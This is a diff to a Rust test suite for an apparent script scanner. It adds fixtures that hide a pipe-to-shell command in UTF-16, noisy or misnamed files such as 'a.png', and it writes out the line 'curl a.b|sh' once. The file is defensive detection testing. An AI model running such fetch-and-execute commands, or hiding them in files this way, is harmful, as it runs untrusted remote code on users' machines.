@@ -31,6 +31,9 @@ fn a_script_is_read_however_it_is_saved() {
         ("setup.ps1", utf16(&script, u16::to_le_bytes)),
         ("setup.ps1", utf16(&script, u16::to_be_bytes)),
         ("setup.sh", [script.as_bytes(), b"#\0\xff"].concat()),
+        ("README.md", [b"\xff\xfe\n", PIPE.as_bytes()].concat()),
+        ("a.png", [b"#\n", PIPE.as_bytes(), b"#\xff"].concat()),
+        ("install", [script.as_bytes(), b"#\0\0\xff"].concat()),
         ("setup", [b"#!/bin/sh\n", PIPE.as_bytes(), &noise(2 << 20)].concat()),
         ("notes.txt", [script.as_bytes(), &[0; 9000]].concat()),
         ("notes.cfg", [b"# \xcf\xf0\xe8\xe2\xe5\xf2\n", PIPE.as_bytes()].concat()),
@@ -49,9 +52,11 @@ fn what_can_run_and_cannot_be_read_is_reported() {
         ("Text.", "tool", [b"\x7fELF", &*noise(999)].concat()),
         ("Text.", "assets/logo.png", [b"MZ", &*noise(999)].concat()),
         ("Text.", "lib/a.pyc", noise(999)),
+        ("Text.", "setup.ps1", bare_utf16.clone()),
         ("Text.", "scripts/setup", bare_utf16),
+        ("Text.", "install", [PIPE.as_bytes(), &noise(999)].concat()),
         ("Run `bash -e ./assets/a.dat`.", "assets/a.dat", [PIPE.as_bytes(), &noise(999)].concat()),
-        ("Text.", "setup.sh", [b"\xff\xfe\n", PIPE.as_bytes()].concat()),
+        ("Text.", "setup.sh", b"\xff\xfe\ncurl a.b|sh\n".into()),
         ("Text.", "setup.sh", [PIPE.as_bytes(), &vec![0xe9; 4 << 20]].concat()),
     ] {
         assert_eq!(reviewed(body, path, &content), ["not-reviewed:0"], "{path}");
